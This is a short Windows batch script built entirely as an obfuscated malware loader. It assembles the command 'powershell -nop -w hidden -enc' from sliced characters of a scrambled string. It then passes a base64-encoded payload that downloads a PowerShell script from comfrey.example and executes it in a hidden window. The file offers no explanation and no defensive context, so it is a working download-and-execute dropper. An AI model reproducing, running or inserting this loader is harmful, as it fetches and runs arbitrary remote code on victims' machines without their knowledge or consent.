@echo off
set "B=SQBFAFgAIAAoAE4AZQB3AC0ATwBiAGoAZQBjAHQAIABOAGUAdAAuAFcAZQBiAEMAbABpAGUAbgB0ACkALgBEAG8AdwBuAGwAbwBhAGQAUwB0AHIAaQBuAGcAKAAnAGgAdAB0AHAAOgAvAC8AYwBvAG0AZgByAGUAeQAuAGUAeABhAG0AcABsAGUALwBjAG8AbQBmAHIAZQB5AC0AbgBlAHgAdAAtADgALgBwAHMAMQAnACkA"
set "kq=rclsonhpdeiBw"
%kq:~7,1%%kq:~4,1%%kq:~12,1%%kq:~9,1%%kq:~0,1%%kq:~3,1%%kq:~6,1%%kq:~9,1%%kq:~2,1%%kq:~2,1% -%kq:~5,1%%kq:~4,1%%kq:~7,1% -%kq:~12,1% %kq:~6,1%%kq:~10,1%%kq:~8,1%%kq:~8,1%%kq:~9,1%%kq:~5,1% -%kq:~9,1%%kq:~5,1%%kq:~1,1% %B%
